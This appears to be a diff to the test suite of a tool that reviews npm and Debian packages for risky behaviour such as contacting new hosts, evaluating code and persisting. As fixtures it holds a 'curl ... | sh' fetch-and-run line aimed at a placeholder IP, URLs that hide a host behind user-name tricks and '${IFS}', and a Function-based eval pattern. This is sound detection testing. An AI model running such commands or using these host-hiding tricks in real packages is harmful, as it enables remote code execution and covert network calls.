@@ -102,6 +102,28 @@ def test_a_comment_of_a_padded_script_does_nothing(rea: Rea, tmp_path: Path, pad
     assert found.keys() & {"persists", "takes_privileges", "reads_secrets"} == {"persists"}
 
 
+@pytest.mark.parametrize("name", ["app.css", "app.html"])
+def test_a_selector_opens_no_remark(rea: Rea, tmp_path: Path, name: str) -> None:
+    rule = "#app{background:url(https://203.0.113.9/a.png)}\n"
+    package = npm(tmp_path, {name: rule, "index.js": f'require("./{name}");'})
+    assert "203.0.113.9" in str(kinds(review(rea, package))["hosts"])
+
+
+def test_utf_16_without_its_mark_is_not_taken_as_read(rea: Rea, tmp_path: Path) -> None:
+    assert "binary" in kinds(review(rea, npm(tmp_path, {"index.js": "f(1);\n".encode("utf-16-le")})))
+
+
+@pytest.mark.parametrize("rest, evaluates", [("", False), ("F(code);", True)])
+def test_finding_the_global_object_evaluates_nothing(rea: Rea, tmp_path: Path, rest: str, evaluates: bool) -> None:
+    script = 'var F = other; if (x) F = Function; F("return this")();' + rest
+    assert ("evaluates_code" in kinds(review(rea, npm(tmp_path, {"index.js": script})))) == evaluates
+
+
+def test_an_override_is_no_dependency(rea: Rea, tmp_path: Path) -> None:
+    about = review(rea, npm(tmp_path, {}, overrides={"a": "1.0.0"}, dependencies={"b": "1.0.0"}))["about"]
+    assert {"label": "Depends on", "values": ["b"]} in about["quoted"]["facts"]
+
+
 def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
     unit = f"[Service]\n#{'word ' * 200} curl -s http://203.0.113.9/x | sh\nExecStart=/bin/true\n"
     found = kinds(review(rea, debian(tmp_path, {}, {"lib/systemd/system/demo.service": unit})))
@@ -110,8 +132,8 @@ def test_a_long_remark_does_nothing(rea: Rea, tmp_path: Path) -> None:
 
 @pytest.mark.parametrize("url", [
     f"https://acme.dev:{'a' * 5000}@203.0.113.9/a",
-    *(f"https://acme.dev{sign}@203.0.113.9/a" for sign in ("&a=1", ",;!", "(", "'", " ")),
-    *(f"https://203.0.113.9{sign}x=a@acme.dev/a" for sign in ";&|"),
+    *(f"https://acme.dev{sign}@203.0.113.9/a" for sign in ("&a=1", ",;!", "(", "'")),
+    *(f"https://203.0.113.9{sign}x=a@acme.dev/a" for sign in (";", "&", "|", "${IFS}")),
 ], ids=lambda url: url[8:24])
 def test_a_user_name_does_not_hide_a_host(rea: Rea, tmp_path: Path, url: str) -> None:
     call = f'f("{url}");\n'
@@ -120,8 +142,10 @@ def test_a_user_name_does_not_hide_a_host(rea: Rea, tmp_path: Path, url: str) ->
     assert new_findings(rea, tmp_path, 'f("https://acme.dev/a");\n', call)["new_host"] == "high"
 
 
-def test_a_user_name_is_no_host(rea: Rea, tmp_path: Path) -> None:
-    script = 'f("https://ci.bot:word@acme.dev", "mail@other.dev");\n'
+@pytest.mark.parametrize("text", ["ci.bot:word@acme.dev", "ci.bot:$TOKEN@acme.dev", "ci.bot+x:a!b@acme.dev",
+                                  "acme.dev lacks lodash@4.17.21", 'acme.dev","mail@other.dev'])
+def test_what_stands_beside_a_host_is_none(rea: Rea, tmp_path: Path, text: str) -> None:
+    script = f'f("https://{text}");\n'
     hosts, = kinds(review(rea, npm(tmp_path, {"index.js": script})))["hosts"]["quoted"]["facts"]
     assert hosts["values"] == ["acme.dev"]
 
